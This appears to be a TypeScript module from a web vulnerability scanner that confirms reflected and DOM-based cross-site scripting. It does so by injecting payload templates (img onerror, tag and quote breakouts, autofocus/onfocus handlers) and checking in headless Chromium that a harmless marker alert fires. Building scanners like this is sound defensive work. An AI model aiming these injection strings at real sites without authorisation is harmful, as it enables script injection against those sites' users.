import { freshSum } from '../markers.ts';
import type { Technique, Trial, Verifier } from '../trial.ts';
import { mayBeHtml } from '../web/client.ts';

/** In text, after a tag's or an element's end, in an attribute, and in a script's string. */
const places = [
  (script: string) => `<img/src/onerror=${script}>`,
  (script: string) => `'"></title></textarea></script>--><img src onerror=${script}>`,
  ...['"', "'"].map((quote) => (script: string) => `${quote} autofocus tabindex=0 onfocus=${script} a=${quote}`),
  ...['"', "'"].map((quote) => (script: string) => `${quote}-(${script})-${quote}`),
];

function inChromium(trial: Trial, place: (script: string) => string, isReflected: boolean): Technique {
  return async () => {
    const { text, product } = freshSum();
    const payload = place(`alert(${text}),document.body.prepend(${text})`);
    const probe = await trial.send(payload);
    const page = probe.landing ?? probe.reply;
    if (isReflected && !(mayBeHtml(page) && page.body.includes(payload))) return undefined;

    return trial.open(payload, (tab) => {
      const alerts: string[] = [];
      tab.page.on('dialog', (dialog) => alerts.push(dialog.message()));
      return async () => {
        if (!alerts.includes(product)) return undefined;
        const screenshot = await tab.screenshot((html) => trial.app.masker.mask(html));
        return {
          probe,
          screenshot,
          summary: `The probe ran as a script in Chromium: it worked out ${text} and showed ${product}.`,
        };
      };
    });
  };
}

export const reflectedXss: Verifier = {
  needsChromium: true,
  techniques(trial) {
    const { method, encoding } = trial.setup.target.request;
    // Only what a link or a form can make a victim's browser send.
    const isSendable = method === 'GET' || (method === 'POST' && encoding !== 'json');
    if (!isSendable || ['header', 'cookie'].includes(trial.input.in)) return [];
    return places.map((place) => inChromium(trial, place, true));
  },
};

export const domXss: Verifier = {
  needsChromium: true,
  techniques: (trial) =>
    [...places.slice(0, 2), (script: string) => script].map((place) => inChromium(trial, place, false)),
};
